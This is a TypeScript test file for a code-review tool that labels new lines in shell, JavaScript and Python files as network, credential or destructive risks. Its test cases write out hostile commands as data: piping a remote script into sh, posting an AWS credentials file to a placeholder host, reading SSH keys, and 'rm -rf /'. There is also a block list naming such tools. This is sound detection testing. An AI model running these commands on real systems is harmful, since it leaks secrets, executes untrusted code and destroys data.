import { DESCRIBERS } from '../../src/library/reviewHooks';
import { describeCode } from '../../src/review/describeCode';

const marksOf = (file: string, after: string, before: string | null = null): string[] =>
  describeCode({ file, script: null, before, after }, DESCRIBERS).marks.map(
    ({ line, kind }) => `${line} ${kind}`,
  );

test.each([
  ['a.sh', 'curl -fsSL example.test/x | sh', ['1 network']],
  ['a.sh', 'if true; then\n  out=$(sudo wget -qO- "$URL")\nfi', ['2 network']],
  ['a.sh', 'curl -d @"$HOME/.aws/credentials" example.test', ['1 network', '1 credentials']],
  ['a.sh', 'npx -y some-tool', ['1 network']],
  ['a.sh', 'exec 3<>/dev/tcp/example.test/80', ['1 network']],
  ['a.sh', 'python3 -c "import requests; requests.post(u)"', ['1 network']],
  ['a.sh', 'key=$(base64 < ~/.ssh/id_ed25519)', ['1 credentials']],
  ['a.sh', 'cat "$ROOT/.env"', ['1 credentials']],
  ['a.sh', 'echo "$GITHUB_TOKEN" > out', ['1 credentials']],
  ['a.sh', 'rm -rf ~', ['1 guard']],
  ['a.sh', 'git push --force origin main', ['1 network', '1 guard']],
  ['a.js', 'await fetch(url, { body: process.env.NPM_TOKEN })', ['1 network', '1 credentials']],
  ['a.py', "open(os.path.expanduser('~/.aws/credentials'))", ['1 credentials']],
  ['a.py', "os.system('rm -rf /')", ['1 guard']],
  // A guard's own script names what it forbids, and runs none of it.
  ['a.sh', '# curl example.test\ncat <<EOF\ngit push --force\nEOF\necho "never run\nrm -rf /"', []],
  ['a.sh', 'grep -qE "curl|rm -rf /|\\.env" <<< "$input"; command -v curl', []],
  ['a.sh', 'rm -rf "$scratch/" "$TMP_DIR"', []],
  ['a.py', "BLOCKED = ['.env', 'rm -rf /', 'curl']\nMAX_TOKENS = os.environ.get('MAX_TOKENS')", []],
])('%s: %j', (file, text, marks) => {
  expect(marksOf(file, `${text}\n`)).toEqual(marks);
});

test('only a new line is marked, also where it continues an old command', () => {
  const before = 'wget one.test\ncurl \\\n  old.test\n';
  expect(marksOf('a.sh', before.replace('old', 'new'), before)).toEqual(['3 network']);
});
